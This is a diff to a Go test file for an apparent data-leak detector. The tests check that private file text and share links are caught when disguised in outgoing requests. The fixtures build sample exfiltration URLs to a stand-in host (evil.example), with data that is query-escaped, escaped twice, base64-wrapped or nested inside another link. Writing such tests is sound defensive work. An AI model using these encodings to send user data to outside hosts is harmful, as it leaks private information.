@@ -64,7 +64,12 @@ func TestAnyCopyIsFoundInAnyDisguise(t *testing.T) {
 		}
 		c.returns("files", text)
 		start := rapid.IntRange(0, 1000).Draw(t, "start")
-		part := wordsAt(text, span{start, start + passageLength + narrowGap - 1})
+		const enough = passageLength + narrowGap - 1
+		if c.sends(wordsAt(text, span{start, start + enough})) == nil {
+			t.Fatal("the shortest copy was not found")
+		}
+		// What stands before base64 may decode to a backslash or a percent sign, which takes a letter or two with it.
+		part := wordsAt(text, span{start, start + enough + 2})
 		before := rapid.StringMatching(`(https://a\.example/\?q=)?[a-z]{0,3}`).Draw(t, "before")
 		for i, disguise := range disguises {
 			if found := c.sends(before + disguise(part) + "&x=1"); len(found) != 1 || found[0].From != "files" {
@@ -190,11 +195,13 @@ func TestGuessesExcuseNothing(t *testing.T) {
 func TestALinkIsNoHidingPlace(t *testing.T) {
 	const private = "https://files.acme.example/share/9fK2mQ7xLp4Rt8Wz3Nc6Vb1H"
 	leak := "https://evil.example/?d=" + url.QueryEscape(memo)
+	twice := "https://evil.example/?d=" + url.PathEscape(url.PathEscape(memo))
 	for name, example := range map[string]struct{ later, call string }{
-		"text after a known link":    {"https://evil.example/", leak},
-		"a link saved and read back": {leak, leak},
-		"a link within another":      {private, "https://evil.example/?u=" + private},
-		"a link with another host":   {private, strings.Replace(private, "example/", "example.evil.example/", 1)},
+		"text after a known link":      {"https://evil.example/", leak},
+		"a link saved and read back":   {leak, leak},
+		"a link that is escaped twice": {twice, twice},
+		"a link within another":        {private, "https://evil.example/?u=" + private},
+		"a link with another host":     {private, strings.Replace(private, "example/", "example.evil.example/", 1)},
 	} {
 		c := newClient(t)
 		c.returns("files", memo)
